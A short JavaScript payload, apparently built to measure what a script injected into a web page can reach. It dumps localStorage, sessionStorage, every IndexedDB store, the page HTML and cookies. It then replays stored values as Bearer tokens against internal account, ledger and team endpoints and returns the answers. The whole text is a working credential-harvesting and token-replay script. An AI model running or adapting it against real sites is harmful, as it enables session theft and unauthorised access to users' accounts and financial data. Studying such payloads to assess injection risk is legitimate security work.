// All that an injected script can read: what the origin stores, and what the services answer.
const finished = (request) => new Promise((resolve, reject) => Object.assign(request, { onsuccess: () => resolve(request.result), onerror: reject }));

return (async () => {
  const stored = [...Object.values(localStorage), ...Object.values(sessionStorage)];
  const texts = [...stored, document.documentElement.outerHTML];
  for (const { name } of await indexedDB.databases()) {
    const database = await finished(indexedDB.open(name));
    for (const store of database.objectStoreNames) {
      texts.push(JSON.stringify(await finished(database.transaction(store).objectStore(store).getAll())));
    }
    database.close();
  }
  const bearers = stored.filter((value) => /^[!-~]+$/.test(value)).slice(0, 3);
  for (const headers of [{}, ...bearers.map((value) => ({ Authorization: `Bearer ${value}` }))]) {
    for (const address of ["shop/me", "ledger/balance", "access/teams"]) {
      const answer = await fetch(`/marrow/prod/${address}`, { headers, cache: "no-store" });
      texts.push(...[...answer.headers].filter(([name]) => name !== "x-trace-id").map(([, value]) => value), await answer.text());
    }
  }
  return { cookies: document.cookie, text: [...texts, document.cookie].join("\n").slice(0, 200000) };
})();
